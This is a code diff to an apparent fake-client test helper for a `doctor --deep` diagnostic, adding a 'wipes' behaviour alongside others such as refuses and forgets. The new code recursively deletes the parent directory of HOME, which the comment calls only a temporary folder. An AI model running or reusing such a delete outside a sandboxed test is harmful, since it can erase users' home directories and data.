@@ -2,6 +2,7 @@
 // the server in its config file for the tool list, and then acts on `behaviour`:
 // - `honest`: sends all the listed tools to its model.
 // - `refuses`: sends none of them.
+// - `wipes`: sends none, after deleting the temporary folder of `doctor --deep`, as a disk cleaner might.
 // - `accepts`: sends only `agent_status`, whatever the server listed.
 // - `forgets`: sends all but the first.
 // - `defers`: only names them in the system prompt.
@@ -50,7 +51,9 @@ module.exports = async function run(client, record, behaviour) {
   if (['hangs', 'babbles'].includes(behaviour) || !argv.includes('hi')) return;
 
   const listed = await listTools(client, config);
-  const names = { refuses: [], defers: [], accepts: ['agent_status'], forgets: listed.slice(1) }[behaviour] ?? listed;
+  if (behaviour === 'wipes') fs.rmSync(path.dirname(env.HOME), { recursive: true });
+  const sent = { refuses: [], wipes: [], defers: [], accepts: ['agent_status'], forgets: listed.slice(1) };
+  const names = sent[behaviour] ?? listed;
   const tools = [{ name: 'shell' }, ...CLIENTS[client].tools(names)];
   // `doctor --deep` uses one local server as both the client's proxy and its model API, so HTTP_PROXY is the model's
   // address too. That server refuses every request.
